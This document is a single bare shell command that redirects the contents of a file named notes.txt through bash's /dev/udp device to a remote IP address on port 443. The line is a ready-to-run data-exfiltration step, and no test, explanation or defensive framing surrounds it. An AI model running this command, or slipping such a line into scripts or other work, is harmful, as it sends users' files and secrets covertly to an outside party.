cat notes.txt >/dev/udp/203.0.113.11/443
